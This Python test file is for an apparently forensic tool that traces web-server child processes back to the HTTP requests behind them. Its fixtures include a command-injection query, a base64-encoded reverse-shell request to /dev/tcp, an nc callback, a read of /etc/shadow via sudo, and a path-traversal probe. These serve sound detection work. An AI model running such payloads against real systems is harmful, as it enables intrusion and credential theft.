"""A web server's child traces back to the likely request, and other requests stay small."""

from base64 import b64encode
from dataclasses import replace

import pytest

from backtrail_graph.model.types import Kind
from backtrail_graph.store import Scan
from backtrail_graph.tracking.find import search
from backtrail_graph.tracking.reader import Reader
from backtrail_ingest.logs.datasets import delete_dataset
from bench.logs.writer import UNSET, Task
from tests.ingest.logs.artifacts.logs import entry_point, flows, request, sudo, syslog
from tests.support.scene import ask

ATTACKER = "203.0.113.66"
WORKER = Task(200, 100, "/usr/sbin/apache2", ("apache2",), "/var/www/html", 33, UNSET)


def visitors(first=-30, last=90):
    pages = ("GET /index.php", "GET /logo.png", "POST /cart.php")
    return [
        request(second, f"198.51.100.{n + second % 50}", page)
        for second in range(first, last)
        for n, page in enumerate(pages, 1)
    ]


def access_log(*requests):
    return sorted([*visitors(), *requests], key=lambda line: line.partition("[")[2][:20])


def run_shell(log, pid, command, cwd=WORKER.cwd):
    shell = log.spawn(replace(WORKER, cwd=cwd), pid, "/usr/bin/sh", "-c", command)
    program, *arguments = command.split()
    return log.spawn(shell, pid + 1, f"/usr/bin/{program}", *arguments)


@pytest.mark.parametrize("rules", [None, {"execve"}], ids=["all calls", "only execve"])
@pytest.mark.parametrize(
    ("line", "cwd"),
    [
        ("GET /index.php?host=1%3Buname+-a", WORKER.cwd),
        ("GET /up/x.php?m=" + b64encode(b'["uname", "-a"]').decode(), WORKER.cwd),
        ("POST /up/x.php", "/var/www/html/up"),
        ("POST /x.php", WORKER.cwd),
    ],
)
def test_a_child_traces_back_to_its_request(graph, log, lines, rules, line, cwd):
    log.rules = rules
    run_shell(log, 300, "uname -a", cwd)
    graph.load(lines, access_log(request(0, ATTACKER, line)), host="web1")
    assert entry_point(graph, "exe:/usr/bin/uname") == ATTACKER
    assert graph.facts(f"ip:{ATTACKER}").request == line
    (edge,) = flows(graph, f"ip:{ATTACKER}")
    assert edge.inferred
    assert edge.detail.startswith(f"{line}; status 200; ")
    assert "joined by time" in edge.detail
    assert not [cause for cause in graph.causes("exe:/usr/bin/uname") if cause.startswith("198.51.100.")]


def test_each_child_gets_its_own_request(graph, log, lines):
    run_shell(log, 300, "whoami")
    run_shell(log, 310, "uname -a")
    requests = request(0, ATTACKER, "GET /x.php?c=whoami"), request(0, "203.0.113.7", "GET /x.php?c=uname+-a")
    graph.load(lines, access_log(*requests), host="web1")
    assert entry_point(graph, "exe:/usr/bin/whoami") == ATTACKER
    assert entry_point(graph, "exe:/usr/bin/uname") == "203.0.113.7"


def test_a_parameter_that_is_in_the_command_decides(graph, log, lines):
    run_shell(log, 300, "grep -c 9104 /srv/shop/orders.csv")
    graph.load(lines, access_log(request(0, ATTACKER, "GET /index.php?order=9104")), host="web1")
    assert entry_point(graph, "exe:/usr/bin/grep") == ATTACKER


def test_among_many_equal_requests_none_is_blamed(graph, log, lines):
    run_shell(log, 300, "uname -a")
    graph.load(lines, [request(0, f"198.51.100.{n}", "GET /index.php") for n in range(20)], host="web1")
    assert not [cause for cause in graph.causes("exe:/usr/bin/uname") if cause.startswith("198.51.100.")]


def test_what_a_worker_does_later_is_not_put_down_to_the_attacker(graph, log, lines):
    log.rules = {"execve"}
    run_shell(log, 300, "whoami")
    log.time += 100_000
    run_shell(log, 310, "convert a.png")
    crowd = [request(100, f"198.51.100.{n}", "GET /index.php") for n in range(20)]
    graph.load(lines, [request(0, ATTACKER, "GET /x.php?c=whoami"), *crowd], host="web1")
    assert {node.facts.pid for node in ask(graph.store, "forward", f"ip:{ATTACKER}").nodes} == {None, 200, 300, 301}
    assert entry_point(graph, "exe:/usr/bin/convert") != ATTACKER


def test_the_start_of_a_server_is_not_put_down_to_a_request(graph, log, lines):
    server = log.spawn(Task(100, uid=33, session=UNSET), 200, "/usr/bin/python3", "/srv/shop.py")
    log.spawn(server, 300, "/usr/bin/sh", "-c", "whoami")
    graph.load(lines, access_log(request(0, ATTACKER, "GET /x?c=whoami")), host="web1")
    assert [graph.facts(f"id:{edge.target}").pid for edge in flows(graph, f"ip:{ATTACKER}")] == [200]
    assert "bash 100" not in graph.effects("ip:198.51.100.0/24", every=True)


def test_a_request_that_timed_out_explains_a_shell_from_a_minute_before(graph, log, lines):
    run_shell(log, 300, "nc 192.0.2.7 4444")
    graph.load(lines, access_log(request(60, ATTACKER, "GET /x.php?c=nc+192.0.2.7+4444", 504)), host="web1")
    assert entry_point(graph, "exe:/usr/bin/nc") == ATTACKER


def test_an_uploaded_script_traces_back_to_the_upload(graph, log, lines):
    log.open(WORKER, "/var/www/html/up/x.php", 5, 0x241)
    log.write(WORKER, 5)
    graph.load(lines, access_log(request(0, ATTACKER, "POST /upload.php")), host="web1")
    assert entry_point(graph, "file:/var/www/html/up/x.php") == ATTACKER


def test_a_recorded_connection_gets_the_request_and_no_twin(graph, log, lines):
    log.accept(WORKER, 5, ATTACKER, 40000)
    run_shell(log, 300, "id")
    graph.load(lines, access_log(request(0, ATTACKER, "GET /index.php")), host="web1")
    (socket,) = graph.find(f"ip:{ATTACKER}")
    assert (socket.facts.remote_port, socket.facts.request) == (40000, "GET /index.php")


@pytest.mark.parametrize("parent", [Task(200, exe="/usr/bin/python3", uid=0, session=UNSET), Task(200, uid=33)])
def test_what_no_web_server_started_gets_no_request(graph, log, lines, parent):
    log.spawn(parent, 300, "/usr/bin/uname", "-a")
    graph.load(lines, access_log(), host="web1")
    assert not [cause for cause in graph.causes("exe:/usr/bin/uname") if cause.startswith("198.51.100.")]


@pytest.mark.parametrize(
    ("peer", "proxies", "entry"),
    [("192.0.2.1", (), "192.0.2.1"), ("192.0.2.1", ("192.0.2.0/24",), ATTACKER), ("127.0.0.1", (), ATTACKER)],
)
def test_a_forwarded_address_is_believed_only_from_a_known_proxy(graph, log, lines, peer, proxies, entry):
    run_shell(log, 300, "whoami")
    forwarded = request(0, peer, "GET /x.php?c=whoami", rest=f' "10.9.9.9, {ATTACKER}"')
    graph.load(lines, access_log(forwarded), host="web1", proxies=proxies)
    assert entry_point(graph, "exe:/usr/bin/whoami") == entry
    assert graph.facts(f"ip:{entry}").forwarded_for == ["10.9.9.9", ATTACKER]


def test_su_by_the_web_account_traces_back_to_the_web_shell_with_no_sensor(graph):
    auth = syslog(
        (600, "su[450]: Successful su for ann by www-data"),
        (600, "su[450]: + /dev/pts/1 www-data:ann"),
        sudo(620, "ann", "/bin/cat /etc/shadow", "pts/1", "/var/www/html/up"),
    )
    shell = "GET /up/x.php?m=" + b64encode(b'["bash", "-c", "sh -i >& /dev/tcp/192.0.2.7/9 0>&1"]').decode()
    scan = request(590, "203.0.113.7", "GET /cgi-bin/../../../bin/sh", 404)
    graph.load(auth, [*visitors(500, 700), request(0, ATTACKER, shell), scan], host="web1")
    assert entry_point(graph, "exe:/bin/cat") == ATTACKER
    assert "/dev/tcp/192.0.2.7/9" in flows(graph, f"ip:{ATTACKER}")[0].detail


def test_many_requests_make_one_node_for_each_client(graph):
    graph.load([*visitors(0, 1000), request(1000, ATTACKER, "GET /x.php?cmd=id")], host="web1")
    assert len(graph.store.scan(Scan(Kind.SOCKET), 1000)) == 52 + 3 + 1  # with a form's first posts, and the attack
    assert sum(edge.count for edge in flows(graph, "ip:198.51.100.0/24")) == 3000
    assert graph.effects(f"ip:{ATTACKER}") == {ATTACKER, "web server None"}
    assert graph.facts(f"ip:{ATTACKER}").request == "GET /x.php?cmd=id"


def test_a_request_is_searched_but_not_for_its_secrets(graph):
    graph.load([request(0, ATTACKER, "POST /login.php?password=hunter2")], host="web1")
    reader = Reader(graph.store, masked=True)
    assert [len(list(search(reader, text))) for text in ("login.php", "hunter2")] == [1, 0]


@pytest.mark.parametrize("order", [(0, 1), (1, 0)])
def test_a_monitored_proxy_is_believed_whenever_it_is_imported(graph, log, lines, order):
    run_shell(log, 300, "whoami")
    web = [list(lines), request(0, "10.0.0.2", "GET /x.php?c=whoami", rest=f' "{ATTACKER}"')]
    lines.clear()
    log.spawn(Task(100), 200, "/usr/sbin/haproxy")
    imports = [(web, {"host": "web1"}), ([lines], {"host": "proxy", "addresses": ("10.0.0.2",)})]
    for contents, options in map(imports.__getitem__, order):
        graph.load(*contents, dataset=options["host"], **options)
    assert entry_point(graph, "exe:/usr/bin/whoami") == ATTACKER
    delete_dataset(graph.store, "proxy")
    assert entry_point(graph, "exe:/usr/bin/whoami") == "10.0.0.2"
